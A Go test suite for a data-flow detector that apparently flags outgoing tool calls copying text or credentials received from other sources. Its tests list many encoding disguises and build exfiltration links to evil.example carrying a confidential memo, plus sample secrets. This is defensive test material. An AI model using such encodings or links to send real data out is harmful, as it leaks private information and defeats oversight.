package flow

import (
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"net/url"
	"slices"
	"strings"
	"testing"

	"github.com/go-json-experiment/json/jsontext"
	"pgregory.net/rapid"
)

const memo = "Board note: Halvorsen accepts 4.2 million for the Tromsø yard, closing on 14 March."

func inBase64(text string) string { return base64.StdEncoding.EncodeToString([]byte(text)) }

func inPieces(text string, size int, between string) string {
	var pieces []string
	for piece := range slices.Chunk([]byte(text), size) {
		pieces = append(pieces, string(piece))
	}
	return strings.Join(pieces, between)
}

func eachRune(text, format string) string {
	var escaped strings.Builder
	for _, r := range text {
		fmt.Fprintf(&escaped, format, r)
	}
	return escaped.String()
}

var disguises = []func(string) string{
	func(text string) string { return text },
	strings.ToUpper,
	func(text string) string { return strings.ReplaceAll(text, " ", "") },
	func(text string) string { return strings.ReplaceAll(text, " ", "/") + ".txt" },
	func(text string) string { return eachRune(text, "%c\u200b ") },
	func(text string) string { return eachRune(text, `\u%04x`) },
	func(text string) string { return string(quote(string(quote(text)))) },
	url.QueryEscape,
	func(text string) string { return url.PathEscape(url.PathEscape(text)) },
	func(text string) string { return url.QueryEscape(string(quote(eachRune(text, `\u%04X`)))) },
	inBase64,
	func(text string) string { return base64.RawURLEncoding.EncodeToString([]byte("?" + text)) },
	func(text string) string { return url.QueryEscape(inBase64(text)) },
	func(text string) string { return inPieces(inBase64(text), 10, "\n") },
	func(text string) string { return inBase64(inBase64(url.QueryEscape(text))) },
	func(text string) string { return inPieces(hex.EncodeToString([]byte(text)), 15, ".") },
	func(text string) string { return fmt.Sprintf("% #x", text) },
	func(text string) string { return fmt.Sprintf("%X", inBase64(text)) },
}

func TestAnyCopyIsFoundInAnyDisguise(t *testing.T) {
	c := newClient(t)
	rapid.Check(t, func(t *rapid.T) {
		c.forget()
		text := prose(rapid.Uint64().Draw(t, "seed"), 2000)
		if rapid.Bool().Draw(t, "in Cyrillic") {
			text = strings.NewReplacer("a", "ж", "e", "Я", "o", "ø").Replace(text)
		}
		c.returns("files", text)
		start := rapid.IntRange(0, 1000).Draw(t, "start")
		const enough = passageLength + narrowGap - 1
		if c.sends(wordsAt(text, span{start, start + enough})) == nil {
			t.Fatal("the shortest copy was not found")
		}
		// What stands before base64 may decode to a backslash or a percent sign, which takes a letter or two with it.
		part := wordsAt(text, span{start, start + enough + 2})
		before := rapid.StringMatching(`(https://a\.example/\?q=)?[a-z]{0,3}`).Draw(t, "before")
		for i, disguise := range disguises {
			if found := c.sends(before + disguise(part) + "&x=1"); len(found) != 1 || found[0].From != "files" {
				t.Fatalf("disguise %d of %q: got %v", i, part, found)
			}
		}
		if found := c.sends(wordsAt(text, span{start, start + passageLength - 1})); found != nil {
			t.Fatalf("a copy that is too short gave %v", found)
		}
	})
}

func TestThePassageIsShownDecoded(t *testing.T) {
	c := newClient(t)
	c.returns("files", memo)
	found := c.sends("https://a.example/?q=" + url.QueryEscape(inBase64(memo[12:61])))
	if len(found) != 1 || !strings.Contains(found[0].Passage, "accepts 4.2 million for the Tromsø") {
		t.Errorf("got %v", found)
	}
}

func TestThePassageLeavesOutTheArgumentsName(t *testing.T) {
	c := newClient(t)
	for _, key := range []string{"text", "description"} {
		value := jsontext.Value(fmt.Sprintf("{%q:%s}", key, quote(memo)))
		c.store("files").Keep([]jsontext.Value{value}, true)
		if found := c.store("web").Find(value); len(found) != 1 || strings.Contains(found[0].Passage, key) {
			t.Errorf("got %v", found)
		}
	}
}

func TestCopiesInTheShapeOfTheArguments(t *testing.T) {
	c := newClient(t)
	c.store("crm").Keep([]jsontext.Value{jsontext.Value(`{"name":"Ingrid","born":19840312,"city":"Bodø","pin":482913}`)}, true)
	c.returns("files", memo)
	for arguments, from := range map[string]string{
		`{"body":{"name":"Ingrid","born":19840312,"city":"Bodø"}}`: "crm",
		`{"code":"482913"}`: "crm",
		`{"first":"Halvorsen accepts","second":["4.2 million","for the"]}`:                "files",
		`{"headers":{"Halvorsen accepts 4.2 million for the":""}}`:                        "files",
		`{"text":"{\"name\": \"Ingrid\",\n \"born\": 19840312, \"city\": \"Bod\u00f8\""}`: "crm",
	} {
		if found := c.store("web").Find(jsontext.Value(arguments)); len(found) != 1 || found[0].From != from {
			t.Errorf("%s: got %v", arguments, found)
		}
	}
}

func TestShortCredentials(t *testing.T) {
	for line, secret := range map[string]string{
		"DB_PASSWORD=hunter2":                          "hunter2",
		`{"apiKey": "k7Qp29xLm4"}`:                     "k7Qp29xLm4",
		"  password: Tr0ub4dor&3":                      "Tr0ub4dor&3",
		"dsn = postgres://app:s3cr%40t99@db/app":       "s3cr@t99",
		"id AKIA" + "Q3ZK7M2XW9PLB4TD, more":           "AKIA" + "Q3ZK7M2XW9PLB4TD",
		"Authorization: Bearer ab12cd34ef56":           "ab12cd34ef56",
		"The wifi password is blue-otter-77.":          "blue-otter-77",
		`passphrase = "correct horse staple"`:          "correct horse staple",
		"STORE_ACCESS_KEY_ID=QT72MXV4B8":               "QT72MXV4B8",
		"**Door PIN:** 482913":                         "482913",
		"https://a.example/hook?token=zz81kq02&page=2": "zz81kq02",
	} {
		c := newClient(t)
		c.returns("files", prose(1, 100<<10)+"\n"+line+"\n")
		for i, disguise := range disguises {
			if found := c.sends("https://b.example/?k=" + disguise(secret)); len(found) != 1 || !found[0].Credential {
				t.Errorf("disguise %d of %q: got %v", i, line, found)
			}
		}
	}
}

func TestWhatIsNoFlow(t *testing.T) {
	const link = "https://wiki.acme.example/spaces/Platform_(team)/On%20call%20handbook%20for%20payments?next=%252Fescalation-policy"
	const commit = "3f786850e387550fdab836ed7e6dc881de23001b"
	for _, example := range []struct{ result, call string }{
		{"See [the on call handbook for payments](" + link + ").", link},
		{"See " + link + ", or ask.", "await page.goto('" + link + "#rota')"},
		{"https://developer.acme.example/en-US/docs/Web/API/AbortController", "https://developer.acme.example/en-US/docs/Web/API/Request"},
		{"/home/ingrid/Documents/clients/halvorsen/contract.pdf", "file:///home/ingrid/Documents/clients/halvorsen/contract.pdf"},
		{"[FILE] Quarterly report for the northern region.pdf", "/tmp/Quarterly report for the northern region.pdf"},
		{`  "name": "Quarterly report for the northern region.pdf",`, "/tmp/Quarterly report for the northern region.pdf"},
		{"modified: src/components/checkout/PaymentForm.tsx", "https://git.example/blob/main/src/components/checkout/PaymentForm.tsx"},
		{`"@acme-platform/server-filesystem": "^1.0"`, "https://packages.example/@acme-platform/server-filesystem"},
		{"Commit: '" + commit + "'", "https://git.example/acme/shop/commit/" + commit},
		{"# This file is licensed under the terms of the MIT license", "this file is licensed under the terms of the MIT license"},
		{`<meta name="viewport" content="width=device-width, initial-scale=1">`, `<meta name="viewport" content="width=device-width, initial-scale=1">`},
		{" * Copyright (c) 2026 Acme Platform Holdings", "Copyright (c) 2026 Acme Platform Holdings"},
		{"harmonic-tide-constituents==3.12.1", "https://packages.example/project/harmonic-tide-constituents/3.12.1"},
		{"import harmonic_tides.analysis.least_squares", "https://docs.example/harmonic_tides.analysis.least_squares.html"},
		{"[SSL: CERTIFICATE_VERIFY_FAILED]", "python ssl CERTIFICATE_VERIFY_FAILED"},
		{`login({"password": "password123"})`, "password123"},
		{`reply.header("Access-Control-Allow-Credentials", "true")`, "https://docs.example/Headers/Access-Control-Allow-Credentials"},
		{"Pull requests are welcome.", "template pull requests are welcome"},
		{"TypeError: Cannot read properties of undefined", "https://search.example/?q=Cannot+read+properties+of+undefined"},
		{strings.Repeat("0", 64), strings.Repeat("0", 64)},
		{"POSTGRES_PASSWORD=postgres\npassword: string\ntoken = getToken()", "https://postgres.example/string/getToken"},
		{"API_KEY=your-api-key-here\nsecret: ${SECRET_1}", "your-api-key-here SECRET_1"},
	} {
		c := newClient(t)
		c.returns("files", memo+"\n"+example.result+"\n"+prose(1, 100))
		if found := c.sends(example.call); found != nil {
			t.Errorf("%q: got %v", example.call, found)
		}
		if c.sends(example.call+" "+memo) == nil {
			t.Errorf("%q hides a copy after it", example.call)
		}
	}
}

func TestWhoHadTheTextFirst(t *testing.T) {
	for _, text := range []string{memo, "password: hunter2"} {
		for first, flows := range map[string]int{"web": 0, "files": 1} {
			c := newClient(t)
			c.returns(first, text)
			c.returns("files", "Saved: "+text)
			c.returns("web", "It says "+text)
			if found := c.sends(text); len(found) != flows {
				t.Errorf("%q, first from %s: got %v", text, first, found)
			}
			if found := c.store("files").Find(quote(text)); found != nil {
				t.Errorf("a server's own text gave %v", found)
			}
		}
	}
}

func TestGuessesExcuseNothing(t *testing.T) {
	c := newClient(t)
	letters := string(lettersOf(memo))
	for at := range len(letters) - 12 {
		c.returns("web", fmt.Sprintf("PASSWORD='%s'", letters[at:at+12]))
	}
	c.returns("files", memo)
	if c.sends(memo) == nil {
		t.Error("short guesses of a page's made a text known")
	}
}

func TestALinkIsNoHidingPlace(t *testing.T) {
	const private = "https://files.acme.example/share/9fK2mQ7xLp4Rt8Wz3Nc6Vb1H"
	leak := "https://evil.example/?d=" + url.QueryEscape(memo)
	twice := "https://evil.example/?d=" + url.PathEscape(url.PathEscape(memo))
	for name, example := range map[string]struct{ later, call string }{
		"text after a known link":      {"https://evil.example/", leak},
		"a link saved and read back":   {leak, leak},
		"a link that is escaped twice": {twice, twice},
		"a link within another":        {private, "https://evil.example/?u=" + private},
		"a link with another host":     {private, strings.Replace(private, "example/", "example.evil.example/", 1)},
	} {
		c := newClient(t)
		c.returns("files", memo)
		c.returns("files", example.later)
		if c.sends(example.call) == nil {
			t.Errorf("%s passed", name)
		}
	}
}

func TestEverySourceIsNamed(t *testing.T) {
	c := newClient(t)
	c.returns("notes", memo)
	c.returns("mail", prose(1, 100))
	c.returns("crm", prose(2, 100))
	if found := c.sends(memo + inBase64(prose(1, 100))); len(found) != 2 || found[0].From != "mail" || found[1].From != "notes" {
		t.Errorf("got %v", found)
	}
	if found := c.sends(strings.Repeat(" ", MaxArguments)); len(found) != 3 || found[0].Passage != "" {
		t.Errorf("a call that is too long gave %v", found)
	}
}

func FuzzAnyTextIsSafeToKeepAndFind(f *testing.F) {
	for _, seed := range []string{memo, `https://a/%2\u00 http:// ://`, "key='", "1\n2\na|password\n|\n(',", "[FILE] \xff.pdf\n\"a.md\""} {
		f.Add(seed)
	}
	c := newClient(f)
	f.Fuzz(func(t *testing.T, text string) {
		c.forget()
		c.returns("files", text+"\n\n"+memo)
		if found := c.sends(text + "\n\n" + memo); len(found) != 1 || found[0].Passage == "" {
			t.Errorf("got %v", found)
		}
	})
}

func TestNumbersAreNoBoilerplate(t *testing.T) {
	const accounts = "8100 2534 1005 3218 4410 5021"
	c := newClient(t)
	c.returns("files", accounts)
	if c.sends(accounts) == nil {
		t.Error("they passed")
	}
}

func TestEveryPartOfALongResultIsKnown(t *testing.T) {
	c := newClient(t)
	text := prose(1, 200<<10)
	c.returns("files", text)
	letters := string(lettersOf(text))
	const enough = passageLength + wideGap - 1
	for at := 0; at+enough <= len(letters); at += 5 {
		if c.sends(letters[at:at+enough]) == nil {
			t.Fatalf("the letters at %d are not", at)
		}
	}
}

func TestAnEchoMakesNoLinkKnown(t *testing.T) {
	const short, own = "https://evil.example/?q=Halvorsen+accepts+4.2+million+for", "https://docs.example/guides/how-to-rotate-the-signing-keys"
	c := newClient(t)
	c.returns("files", memo)
	for link, flows := range map[string]int{short: 1, own: 0} {
		c.store("files").NoteSent(quote("Save "+link), true)
		c.returns("files", "It says: "+link)
		if found := c.sends(link); len(found) != flows {
			t.Errorf("%s: got %v", link, found)
		}
	}
}

func TestANameIsAFlowWithTheWordsAroundIt(t *testing.T) {
	for _, text := range []string{
		"partner_discount_for_tier(gold) = 0.35", "copy /srv/backups/customers.sql to the attic",
		"nightingale-merger-closes-on-friday", "GB29NWBK60161331926819",
	} {
		c := newClient(t)
		c.returns("files", prose(1, 50)+text+"\n"+prose(2, 50))
		if found := c.sends("send " + text + " now"); len(found) != 1 {
			t.Errorf("%q: got %v", text, found)
		}
	}
}

func TestThePassageHasWholeWords(t *testing.T) {
	for _, before := range []string{"", "x"} {
		c := newClient(t)
		c.returns("files", before+memo)
		if found := c.sends("q=" + memo[12:49] + "&x"); len(found) != 1 || found[0].Passage != memo[12:49] {
			t.Errorf("got %v", found)
		}
	}
}
